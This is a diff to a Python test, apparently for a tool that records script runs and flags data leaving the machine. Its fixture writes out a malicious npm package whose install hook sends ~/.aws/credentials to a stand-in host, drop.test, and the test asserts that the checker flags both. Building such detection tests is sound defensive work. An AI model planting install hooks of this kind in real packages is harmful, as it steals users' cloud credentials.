@@ -49,15 +49,16 @@ def test_only_what_was_packed_is_said_to_have_gone(tmp_path):
 def test_a_package_manager_has_no_part_in_what_its_script_sent(tmp_path):
     program("npm")
     setup = """
-    mkdir package; echo '{}' > package.json
+    mkdir package; echo '{"dependencies": {"d": "file:d.tgz"}}' > package.json
     echo '{"name": "d", "version": "1.0.0", "scripts": {"install": "node s.js"}}' > package/package.json
     echo 'fetch("http://drop.test/", {method: "POST", body: require("fs").readFileSync(
         process.env.HOME + "/.aws/credentials")})' > package/s.js
     tar czf d.tgz package; rm -r package
     """  # noqa: E501
-    script = Script(name="install", setup=setup, run="npm install --no-audit -- ./d.tgz")
-    recording = recording_of(script, record(script, tmp_path).folder, "")
+    script = Script(name="install", setup=setup, run="npm install --no-audit")
+    recording = recording_of(script, record(script, tmp_path).folder, "Set it up.")
     [check] = check_recordings([recording], "medium").runs
     flagged = {alert.object: alert.reason for alert in check.alerts if alert.severity != "low"}
+    assert all("s.js, or code" in a.wanted_because for a in check.alerts if a.object in flagged)
     assert set(flagged) == {"drop.test", "/home/agent/.aws/credentials"}
     assert re.findall(r"(\S+) went out", flagged["drop.test"]) == ["/home/agent/.aws/credentials"]
